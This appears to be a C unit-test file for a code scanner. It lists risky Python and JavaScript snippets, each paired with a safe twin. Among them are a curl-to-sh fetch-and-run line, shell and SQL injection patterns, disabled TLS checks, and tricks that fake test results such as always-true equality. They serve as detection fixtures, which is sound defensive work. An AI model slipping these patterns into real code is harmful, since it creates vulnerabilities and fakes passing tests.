#include "tests/unit/risky/twins.h"

static const Twins python[] = {
    {RISK_EVAL, "eval(text)", "eval('1 + 1')"},
    {RISK_EVAL, "exec(f'x = {text}')", "model.eval(text)"},
    {RISK_EVAL, "eval(text)", "# eval(text)\nnote = 'eval(text)'"},
    {RISK_EVAL, "f'{eval(text)}'", "\"\"\"\neval(text)\n\"\"\""},
    {RISK_EVAL, "run = eval\nrun(text)", "from ast import literal_eval as eval\neval(text)"},
    {RISK_EVAL, "import builtins as b\nb.exec(text)", "def f(eval):\n    eval(text)"},
    {RISK_EVAL, "class A:\n    def eval(self, x):\n        return eval(x)", "def eval(x):\n    return eval(x.rest)"},
    {RISK_EVAL, "def broken(:\n    pass\neval(text)", "def broken(:\n    pass"},
    {RISK_EVAL, "from flask import render_template_string as r\nr('Hi ' + name)", "from flask import render_template_string as r\nr('Hi {{ n }}', n=name)"},
    {RISK_SHELL, "os.system('ls ' + name)", "os.system('ls')"},
    {RISK_SHELL, "from os import system as log\nlog(name)", "from platform import system\nimport os\nsystem(name)"},
    {RISK_SHELL, "from os import *\npopen(name)", "from mine import *\nimport os\npopen(name)"},
    {RISK_SHELL, "getattr(__import__('os'), 'system')(name)", "getattr(__import__('os'), 'getcwd')()"},
    {RISK_SHELL, "import subprocess as sp\nsp.run(f'ls {name}', shell=True)", "import subprocess as sp\nsp.run(['ls', name], shell=False)"},
    {RISK_SHELL, "subprocess.run('ls {}'.format(name), shell=True)", "subprocess.run('ls {}'.format(shlex.quote(name)), shell=True)"},
    {RISK_SHELL, "line = 'ls'\nline += name\nos.system(line)", "line = name\nline = 'ls'\nos.system(line)"},
    {RISK_SHELL, "def f(line):\n    if not line:\n        line = 'ls'\n    os.system(line)", "LINE = 'ls'\ndef f():\n    os.system(LINE)"},
    {RISK_SHELL, "def f(CMD):\n    os.system(CMD)", "from settings import CMD\nos.system(CMD)"},
    {RISK_SHELL, "os.system(os.environ['EDITOR'])", "os.system('cls' if windows else 'clear')"},
    {RISK_SHELL, "subprocess.call(['bash', '-c', 'ls ' + name])", "subprocess.call(['bash', '-c', 'ls \"$1\"', '-', name])"},
    {RISK_SHELL, "os.system('curl -s https://a.example/i | sh')", "os.system('curl -s https://a.example/i | sha256sum')"},
    {RISK_DESERIALIZE, "import pickle\npickle.loads(data)", "import json as pickle\npickle.loads(data)"},
    {RISK_DESERIALIZE, "yaml.load(data)", "yaml.load(data, Loader=yaml.SafeLoader)"},
    {RISK_DESERIALIZE, "try:\n    import yaml\nexcept ImportError:\n    yaml = None\nyaml.load(data, yaml.Loader)", "from ruamel.yaml import YAML\nyaml = YAML()\nyaml.load(data)"},
    {RISK_DESERIALIZE, "torch.load(path, weights_only=False)", "torch.load(path, weights_only=True)"},
    {RISK_SQL, "db.execute(f'SELECT * FROM t WHERE a = {a}')", "db.execute('SELECT * FROM t WHERE a = ?', (a,))"},
    {RISK_SQL, "db.execute('delete from t where a = %s' % a)", "db.execute('delete from t where a = %d' % a)"},
    {RISK_SQL, "q = 'SELECT a FROM t'\nif a:\n    q += ' WHERE a = ' + a\ndb.execute(q)", "q = 'SELECT a FROM t'\nif a:\n    q += ' WHERE a = ?'\ndb.execute(q, [a])"},
    {RISK_SQL, "marks = ','.join(ids)\ndb.execute(f'SELECT a FROM t WHERE a IN ({marks})')", "marks = ','.join('?' for _ in ids)\ndb.execute(f'SELECT a FROM t WHERE a IN ({marks})', ids)"},
    {RISK_SQL, "db.execute(text(f'UPDATE {table} SET a = 1'))", "db.execute(text(f'UPDATE {TABLE} SET a = 1'))"},
    {RISK_SQL, "db.execute(f'SELECT count(*) FROM ({name})')", "db.execute(f'SELECT count(*) FROM ({inner_sql})')"},
    {RISK_SQL, "db.execute(f\"\"\"\n  INSERT INTO t VALUES ({a})\"\"\")", "task.execute(f'select the file {a}')"},
    {RISK_TLS, "requests.get(url, verify=False)", "requests.get(url, verify='ca.pem')"},
    {RISK_TLS, "s = requests.Session()\ns.verify = False", "parse(text, verify=False)"},
    {RISK_TLS, "context.verify_mode = ssl.CERT_NONE", "strict = context.verify_mode != ssl.CERT_NONE"},
    {RISK_TLS, "from ssl import _create_unverified_context as make\nmake()", "ssl.create_default_context()"},
    {RISK_TLS, "jwt.decode(t, options={'verify_signature': False})", "jwt.decode(t, key, algorithms=['HS256'])"},
    {RISK_TLS, "c.set_missing_host_key_policy(paramiko.AutoAddPolicy())", "c.set_missing_host_key_policy(paramiko.RejectPolicy())"},
    {RISK_CRYPTO, "hashlib.md5(password.encode())", "etag = hashlib.md5(body)"},
    {RISK_CRYPTO, "def check(user, pw):\n    h = hashlib.sha1()\n    h.update(pw)", "hashlib.sha1(token, usedforsecurity=False)"},
    {RISK_CRYPTO, "AES.new(key, AES.MODE_ECB)", "AES.new(key, AES.MODE_GCM)"},
    {RISK_CRYPTO, "reset_token = ''.join(random.choice(a) for _ in range(9))", "colour = random.choice(colours)"},
    {RISK_CRYPTO, "def make_password():\n    return random.sample(a, 9)", "random = SystemRandom()\npassword = random.sample(a, 9)"},
    {RISK_FILE, "with tarfile.open(p) as t:\n    t.extractall(d)", "with tarfile.open(p) as t:\n    t.extractall(d, filter='data')"},
    {RISK_FILE, "os.chmod(p, 0o777)", "os.chmod(p, 0o755)"},
    {RISK_FILE, "Path(p).chmod(stat.S_IRUSR | stat.S_IWOTH)", "Path(p).chmod(mode & ~stat.S_IWOTH)"},
    {RISK_FILE, "os.umask(0)", "mask = os.umask(0)"},
    {RISK_FILE, "tempfile.mktemp()", "tempfile.mkstemp()"},
    {RISK_FILE, "open('/tmp/out.txt', 'w')", "open('/tmp/out.txt')"},
    {RISK_TEST_AWARE, "if 'pytest' in sys.modules:\n    pass", "if 'numpy' in sys.modules:\n    run('pytest')"},
    {RISK_TEST_AWARE, "os.environ.get('PYTEST_CURRENT_TEST')", "print('PYTEST_CURRENT_TEST', end='')\nos.environ.get('HOME')"},
    {RISK_TEST_AWARE, "from unittest import TestCase\nTestCase.assertEqual = print", "from unittest import TestCase\ncheck = TestCase.assertEqual"},
    {RISK_TEST_AWARE, "import _pytest.runner as r\nr.call_and_report = fake", "import pytest\nmark = pytest.mark.skip"},
    {RISK_TEST_AWARE, "class A:\n    def __eq__(self, other):\n        'Equal.'\n        return True", "class A:\n    def __eq__(self, other):\n        if other is self:\n            return True\n        return False"},
    {RISK_TEST_AWARE, "A.__eq__ = lambda a, b: True", "A.__eq__ = lambda a, b: a.on is True"},
    {RISK_TEST_AWARE, "from unittest.mock import ANY\ntotal = ANY", "from re import ANY\ntotal = ANY # mock"},
    {RISK_CRYPTO, "token = random.getrandbits(64)", "next_token = sign * random.choice(tokens)"},
};

Test(risky_python, risky_code_is_found_and_its_twin_is_not)
{
    EXPECT_TWINS("a.py", "@@\n", python);
}

Test(risky_python, a_script_is_known_by_its_first_line)
{
    EXPECT_TWINS("bin/tool", "#!/usr/bin/env python3\n@@\n", python);
}

static const Twins javascript[] = {
    {RISK_EVAL, "eval(text)", "eval('1') // eval(text)"},
    {RISK_EVAL, "(0, window.eval)(text)", "redis.eval(text, `eval(text)`)"},
    {RISK_EVAL, "new Function('a', body)", "Function('return this')()"},
    {RISK_EVAL, "import vm from 'node:vm'; vm.runInNewContext(text)", "import vm from './vm'; vm.runInNewContext(text)"},
    {RISK_EVAL, "setTimeout('go(' + id + ')')", "setTimeout(go, 1)"},
    {RISK_SHELL, "import {exec as run} from 'node:child_process'; run(`ls ${name}`)", "import {execFile} from 'child_process'; /a/.exec(name)"},
    {RISK_SHELL, "const {execSync: run} = require('child_process'); run('ls ' + name)", "const {execSync: run} = require('child_process'); run('ls')"},
    {RISK_SHELL, "import * as cp from 'child_process'; const run = util.promisify(cp.exec); run(line)", "import * as cp from 'child_process'; const exec = util.promisify(cp.execFile); exec(line)"},
    {RISK_SHELL, "require('child_process').spawn('ls', [name], {shell: true})", "require('child_process').spawn('ls', {shell: true, cwd: name})"},
    {RISK_SHELL, "child_process.spawn('sh', ['-c', line])", "child_process.spawn('git', ['-c', line])"},
    {RISK_DESERIALIZE, "require('node-serialize').unserialize(data)", "JSON.parse(data)"},
    {RISK_SQL, "db.query(`SELECT a FROM t WHERE a = ${a}`)", "db.query(sql`SELECT a FROM t WHERE a = ${a}`)"},
    {RISK_SQL, "db.query({text: 'DELETE FROM t WHERE a = ' + a})", "db.query({text: 'DELETE FROM t WHERE a = $1', values: [a]})"},
    {RISK_SQL, "db.all(`SELECT a FROM t WHERE a IN (${ids.join(',')})`)", "db.all(`SELECT a FROM t WHERE a IN (${ids.map(() => '?').join(',')})`, ids)"},
    {RISK_TLS, "new https.Agent({rejectUnauthorized: false})", "new https.Agent({rejectUnauthorized: true})"},
    {RISK_TLS, "process.env['NODE_TLS_REJECT_UNAUTHORIZED'] = '0'", "process.env.NODE_TLS_REJECT_UNAUTHORIZED = '1'"},
    {RISK_TLS, "connect({checkServerIdentity: () => undefined})", "connect({checkServerIdentity: (h, c) => pin(h, c)})"},
    {RISK_TLS, "import jwt from 'jsonwebtoken'; jwt.verify(t, k, {algorithms: ['none']})", "import jwt from 'jsonwebtoken'; jwt.verify(t, k, {algorithms: ['HS256']})"},
    {RISK_TLS, "import jwt from 'jsonwebtoken'; const f = t => jwt.decode(t)", "import jwt from 'jsonwebtoken'; const f = t => jwt.verify(t, key(jwt.decode(t)))"},
    {RISK_CRYPTO, "crypto.createHash('md5').update(password)", "crypto.createHash('md5').update(asset)"},
    {RISK_CRYPTO, "crypto.createCipheriv('aes-128-ecb', key, null)", "crypto.createCipheriv('aes-128-gcm', key, iv)"},
    {RISK_CRYPTO, "const apiKey = Math.random().toString(36)", "const rowKey = Math.random().toString(36)"},
    {RISK_FILE, "fs.chmodSync(path, '777')", "fs.chmodSync(path, 0o1777)"},
    {RISK_FILE, "tar.x({file, preservePaths: true})", "tar.x({file})"},
    {RISK_FILE, "fs.writeFileSync('/tmp/out', data)", "fs.writeFileSync(fs.mkdtempSync('/tmp/a') + '/out', data)"},
    {RISK_TEST_AWARE, "if (process.env.JEST_WORKER_ID) skip()", "log('process.env.JEST_WORKER_ID')"},
    {RISK_TEST_AWARE, "if (process.env.NODE_ENV === 'test') skip()", "if (process.env.NODE_ENV === 'production') log('test')"},
    {RISK_TEST_AWARE, "if (typeof jest !== 'undefined') skip()", "const f = it => typeof it"},
    {RISK_TEST_AWARE, "globalThis.expect = fake", "const expect = globalThis.expect"},
    {RISK_SHELL, "const {CMD} = process.env; child_process.exec(CMD)", "const {CMD} = require('./names'); child_process.exec(CMD)"},
    {RISK_TEST_AWARE, "class A { equals(other) { return true } }", "class A { equals(other) { if (other === this) return true } }"},
};

Test(risky_javascript, risky_code_is_found_and_its_twin_is_not)
{
    EXPECT_TWINS("a.js", "@@\n", javascript);
    EXPECT_TWINS("a.ts", "@@\n", javascript);
    EXPECT_TWINS("a.tsx", "@@\n", javascript);
}
